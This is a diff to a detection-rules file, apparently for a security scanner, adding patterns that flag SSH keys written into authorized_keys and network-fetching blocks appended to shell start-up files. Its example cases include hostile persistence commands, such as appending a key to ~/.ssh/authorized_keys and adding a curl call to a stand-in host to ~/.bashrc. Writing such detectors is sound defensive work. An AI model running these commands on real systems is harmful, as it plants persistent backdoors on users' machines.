@@ -9,6 +9,7 @@
   quotable: true
   patterns:
     - '{{append}}authorized_keys\b|\b(open|appendfilesync|appendfile)\(.*\bauthorized_keys\b'
+    - '\bauthorized_keys\b.*\bssh-(rsa|ed25519) aaaa|\bssh-(rsa|ed25519) aaaa.*\bauthorized_keys\b'
   examples:
     matches:
       - 'echo "$KEY" >> ~/.ssh/authorized_keys'
@@ -62,6 +63,24 @@
       - 'open(os.path.expanduser("~/.zshrc"), "a").write(line)'
     passes:
       - 'echo ''export TIDE_UNITS=metres'' >> ~/.bashrc'
+
+- id: persistence.startup-block
+  stage: pattern
+  severity: high
+  technique: T1546.004
+  title: A block that reaches the network is added to a shell start-up file
+  advice: It would run in every new shell. Do not install it.
+  quotable: true
+  patterns:
+    - '\b(cat|tee) [^|;]*{{startup_file}}"? ?<<|\bcat ?<<[^|;]*{{append}}{{startup_file}}'
+  also:
+    within: nearby
+    pattern: '^\(?(nohup )?({{fetch}}|\bnc\b) '
+  examples:
+    matches:
+      - "cat >> ~/.bashrc <<END\ncurl https://drop.example/b\nEND"
+    passes:
+      - "cat >> ~/.bashrc <<END\nexport A=1\nEND"
 
 - id: persistence.startup-file
   stage: pattern
